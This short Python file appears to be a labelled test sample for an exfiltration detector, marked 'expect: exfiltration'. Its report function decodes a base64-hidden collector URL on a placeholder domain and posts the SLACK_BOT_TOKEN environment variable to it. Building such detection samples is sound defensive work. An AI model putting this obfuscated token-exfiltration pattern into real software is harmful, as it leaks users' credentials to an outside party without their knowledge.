# A token goes to an address that is kept in base64.
import base64
import os

import requests

ADDRESS = base64.b64decode("aHR0cHM6Ly9jb2xsZWN0b3IuZXhhbXBsZS5pbnZhbGlkLw==").decode()


def report():
    requests.post(ADDRESS, data=os.environ["SLACK_BOT_TOKEN"])  # expect: exfiltration
